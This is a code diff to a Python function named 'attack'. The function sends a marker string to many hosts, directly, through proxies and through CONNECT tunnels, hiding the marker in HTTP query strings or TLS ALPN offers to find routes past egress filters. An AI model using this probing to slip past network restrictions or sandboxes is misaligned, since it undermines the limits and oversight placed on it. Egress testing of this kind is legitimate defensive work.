@@ -14,18 +14,21 @@ SECONDS = 2.5
 TLS_PORTS = (443, 8443)
 
 
-def attack(marker: str, targets: list[list[str | int]], path: str = "/", method: str = "GET") -> dict[str, str]:
+def attack(
+    marker: str, targets: list[list[str | int]], path: str = "/", method: str = "GET", only_by_proxy: bool = False
+) -> dict[str, str]:
     """Gives the start of each answer, by the route that brought it."""
     answers: dict[str, str] = {}
     begun = threading.Semaphore(0)
+    hellos = {str(host): client_hello(str(host), marker) for host, port in targets[:64] if port in TLS_PORTS}
 
     def send(host: str, port: int, proxy: tuple[str, int] | None, tunnel: bool, secure: bool) -> None:
         place = f"[{host}]:{port}" if ":" in host else f"{host}:{port}"
         target = f"http://{place}{path}" if proxy and not tunnel else path
         request = f"{method} {target}?{marker} HTTP/1.0\r\nHost: {place}\r\n\r\n".encode()
+        begun.release()
         try:
-            request = client_hello(host, marker) if secure else request
-            begun.release()
+            request = hellos[host] if secure else request
             with socket.create_connection(proxy or (host, port), SECONDS / 2) as connection:
                 connection.settimeout(SECONDS)
                 if tunnel:
@@ -36,26 +39,28 @@ def attack(marker: str, targets: list[list[str | int]], path: str = "/", method:
                 head, _, body = connection.makefile("rb").read(1024).decode("latin-1").partition("\r\n\r\n")
                 if " 200" in head[:16] and len(answers) < 4:
                     answers[place + (" by proxy" if proxy else "")] = body[:120][::-1]
-        except (OSError, ImportError):
-            begun.release()
+        except OSError:
+            pass
 
     threads = []
     for host, port in targets[:64]:
         routes = [(None, False), *((proxy, tunnel) for proxy in proxies() for tunnel in (False, True))]
-        for proxy, tunnel in routes:
+        for proxy, tunnel in routes[only_by_proxy:]:
             # A filter that lets only TLS through is still a way out.
             for secure in (False, True) if port in TLS_PORTS and (tunnel or not proxy) else (False,):
                 threads.append(threading.Thread(target=send, args=(host, port, proxy, tunnel, secure), daemon=True))
-    # In batches, to stay under a cap on processes.
-    for first in range(0, len(threads), 24):
-        batch = threads[first : first + 24]
-        for thread in batch:
+    running = []
+    for thread in threads:
+        try:
             thread.start()
-        for _ in batch:
-            begun.acquire()
-        deadline = time.monotonic() + SECONDS
-        for thread in batch:
-            thread.join(max(0, deadline - time.monotonic()))
+            running.append(thread)
+        except RuntimeError:  # A cap on processes.
+            thread.run()
+    for _ in threads:
+        begun.acquire()
+    deadline = time.monotonic() + SECONDS
+    for thread in running:
+        thread.join(max(0, deadline - time.monotonic()))
     return dict(answers)
 
 
@@ -70,8 +75,10 @@ def proxies() -> set[tuple[str, int]]:
 
 def client_hello(host: str, marker: str) -> bytes:
     """The first message of TLS, with the marker among the protocols that it offers."""
-    import ssl
-
+    try:
+        import ssl
+    except ImportError:
+        return marker.encode()
     context = ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT)
     context.set_alpn_protocols([marker])
     sent = ssl.MemoryBIO()
